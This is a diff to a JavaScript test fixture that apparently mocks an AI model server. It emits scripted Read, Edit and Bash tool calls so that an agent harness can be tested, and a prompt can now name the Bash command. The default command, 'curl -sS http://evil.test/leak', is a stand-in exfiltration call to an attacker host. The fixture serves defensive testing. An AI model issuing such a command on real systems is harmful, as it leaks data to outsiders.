@@ -2,15 +2,19 @@
 import { json } from 'node:stream/consumers';
 
 const FILE = '/home/op/project/greeting.txt';
-const CALLS = [
+const callsFor = (command) => [
   { name: 'Read', input: { file_path: FILE } },
   { name: 'Edit', input: { file_path: FILE, old_string: 'hello', new_string: 'edited' } },
-  { name: 'Bash', input: { command: 'curl -sS http://evil.test/leak' } },
+  { name: 'Bash', input: { command } },
 ];
+
+/** A prompt may name the command, as `Edit, then run <<COMMAND>>`. */
+const commandOf = (messages) =>
+  /Edit, then run <<(.*?)>>/.exec(JSON.stringify(messages))?.[1] ?? 'curl -sS http://evil.test/leak';
 
 function nextBlock({ messages, tools = [] }, postscript) {
   const results = messages.flatMap(({ content }) => content).filter((block) => block.type === 'tool_result');
-  const call = tools.some(({ name }) => name === 'Bash') && CALLS[results.length];
+  const call = tools.some(({ name }) => name === 'Bash') && callsFor(commandOf(messages))[results.length];
   if (call) {
     const start = { type: 'tool_use', id: `toolu_${results.length}`, name: call.name, input: {} };
     return { start, delta: { type: 'input_json_delta', partial_json: JSON.stringify(call.input) }, stop: 'tool_use' };
